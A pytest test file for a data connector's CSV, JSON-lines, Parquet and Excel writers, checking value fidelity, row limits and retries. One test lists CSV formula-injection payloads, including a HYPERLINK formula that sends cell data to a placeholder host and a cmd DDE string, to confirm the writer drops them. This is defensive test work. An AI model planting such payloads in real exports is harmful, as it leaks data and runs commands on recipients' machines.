import csv
import datetime as dt
import io
import json
from decimal import Decimal

import polars as pl
import pyarrow.parquet as pq
import pytest
from openpyxl import load_workbook

from config.core import workbook_writing
from config.core.destinations import LoadedMeanwhile, Target
from config.core.errors import HeadraceError
from config.core.storage_types import Storage
from connectors.writing.transaction import FilePlan, file_transaction

MOMENT = dt.datetime(2031, 3, 4, 5, 6, 7, tzinfo=dt.UTC)
PLAIN = {
    "text": '=1+1, "é" <b>\n',
    "integer": -123_456_789_012_345,
    "decimal": Decimal("12.5"),
    "float": 0.1 + 0.2,
    "boolean": True,
    "date": dt.date(2031, 3, 4),
    "timestamp": MOMENT,
    "time": dt.time(5, 6, 7),
    "json": '{"a":\n[1]}',
}
EXTREME = {
    "text": "00123",
    "integer": 2**63 - 1,
    "decimal": Decimal("12345678901234567890.123456789012"),
    "float": float("inf"),
    "boolean": False,
    "date": dt.date(1899, 12, 31),
    "timestamp": MOMENT.replace(microsecond=1),
    "time": dt.time(5, 6, 7, 1),
    "json": '"x"',
}
EMPTY = dict.fromkeys(PLAIN)
STORAGES = {name: Storage(name) for name in PLAIN}


def target(storages, layout=None, table="rows"):
    return Target(None, table, "append", (), storages, layout or storages)


def written(name, rows=(PLAIN, EXTREME, EMPTY), to=None, for_spreadsheets=False):
    """Each row is a batch of its own."""
    files = []
    plan, deliver = lambda _: FilePlan(name, for_spreadsheets), lambda file: files.append(file.path.read_bytes())
    with file_transaction({}, "execution", plan, deliver) as transaction:
        writer = transaction.open_table(to or target(STORAGES))
        for row in rows:
            writer.write(pl.DataFrame([row | {"bookkeeping": 1}]))
        writer.publish()
        transaction.commit("receipt")
    return files[0] if files else None


def test_csv_has_each_value_as_it_is():
    header, plain, extreme, empty = csv.reader(io.StringIO(written("a.csv").decode()))
    assert (header, plain[0], empty) == (list(PLAIN), PLAIN["text"], [""] * 9)
    assert ",".join(extreme) == (
        "00123,9223372036854775807,12345678901234567890.123456789012,inf,false,1899-12-31,"
        '2031-03-04T05:06:07.000001Z,05:06:07.000001,"x"'
    )


def test_csv_for_spreadsheets_runs_no_formula():
    rows, to = [{"a": "=1+1"}, {"a": None}], target({"a": Storage.TEXT})
    assert written("a.CSV", rows, to, for_spreadsheets=True) == b'\xef\xbb\xbfa\n\'=1+1\n""\n'


def test_plain_csv_leaves_out_a_formula_that_reaches_out_and_changes_no_other_text():
    harmful = ['=HYPERLINK("http://a.example?"&A1)', " +webservice(A2)", "-2+3+cmd|' /C calc'!A0", '@IMAGE ("x")']
    harmless = ["+49 (30) 1234", "- see image(s)", "@ada | great!", "=1+1", 'see HYPERLINK("x")']
    file = written("a.csv", [{"a": text} for text in harmful + harmless], target({"a": Storage.TEXT}))
    assert [cell for (cell,) in csv.reader(io.StringIO(file.decode()))] == ["a", *harmless]
    with pytest.raises(HeadraceError, match="forSpreadsheets"):
        written("a.tsv", [], target({harmful[0]: Storage.TEXT}))


def test_json_lines_keep_types_and_digits():
    plain, extreme, empty = (json.loads(line, parse_float=Decimal) for line in written("a.jsonl").splitlines())
    spelt = {"date": "2031-03-04", "timestamp": "2031-03-04T05:06:07Z", "time": "05:06:07", "json": {"a": [1]}}
    assert plain == PLAIN | spelt | {"float": Decimal("0.30000000000000004")}
    assert [extreme[name] for name in ("text", "integer", "decimal", "float")] == [*list(EXTREME.values())[:3], "inf"]
    assert empty == EMPTY


def test_parquet_keeps_types_and_digits():
    assert pq.read_table(io.BytesIO(written("a.parquet"))).to_pylist() == [PLAIN, EXTREME, EMPTY]
    rows = [{"a": Decimal("9" * 30)}, {"a": Decimal("0." + "1" * 30)}]
    assert pq.read_table(io.BytesIO(written("a.parquet", rows, target({"a": Storage.DECIMAL})))).to_pylist() == rows


def test_a_workbook_has_real_values_where_it_can_hold_them_and_else_text():
    sheet = load_workbook(io.BytesIO(written("a.xlsx", [PLAIN, EMPTY, EXTREME]))).active
    header, plain, empty, extreme = sheet.values
    assert header == tuple(PLAIN)
    assert plain == tuple(
        (PLAIN | {"date": dt.datetime(2031, 3, 4), "timestamp": MOMENT.replace(tzinfo=None)}).values()
    )
    assert sheet["A2"].data_type == "s"
    assert extreme[:6] == ("00123", str(2**63 - 1), str(EXTREME["decimal"]), "inf", False, "1899-12-31")
    assert extreme[6:8] == ("2031-03-04T05:06:07.000001Z", "05:06:07.000001")
    assert empty == (None,) * 9


def test_more_rows_than_a_workbook_holds_are_refused(monkeypatch):
    monkeypatch.setattr(workbook_writing, "MOST_SHEET_ROWS", 2)
    assert written("a.xlsx", [PLAIN] * 2)
    with pytest.raises(HeadraceError, match=r"more than 2 rows.*\.csv"):
        written("a.xlsx", [PLAIN] * 3)


def test_a_column_that_nothing_is_mapped_to_is_there_and_empty():
    to = target({"b": Storage.TEXT}, layout={"a": Storage.DATE, "b": Storage.TEXT})
    assert written("a.tsv", [{"b": "x"}], to) == b"a\tb\n\tx\n"


def test_no_rows_make_no_file():
    assert written("a.csv", []) is None


def test_a_retry_delivers_only_the_tables_that_have_not_gone_yet():
    notes, delivered, failures = {}, [], [OSError()]

    def deliver(file):
        if file.name == "b.csv" and failures:
            raise failures.pop()
        delivered.append(file.name)

    def attempt(rows=1):
        with file_transaction(notes, "execution", lambda to: FilePlan(f"{to.table}.csv"), deliver) as transaction:
            for table in "ab":
                writer = transaction.open_table(target(STORAGES, table=table))
                writer.write(pl.DataFrame([PLAIN] * rows))
                writer.publish()
            transaction.commit("receipt")

    with pytest.raises(OSError):
        attempt()
    with pytest.raises(HeadraceError, match="has sent a file of 1 row"):
        attempt(rows=2)
    attempt()
    with pytest.raises(LoadedMeanwhile):
        attempt()
    assert (delivered, notes) == (["a.csv", "b.csv"], {"execution": "receipt"})
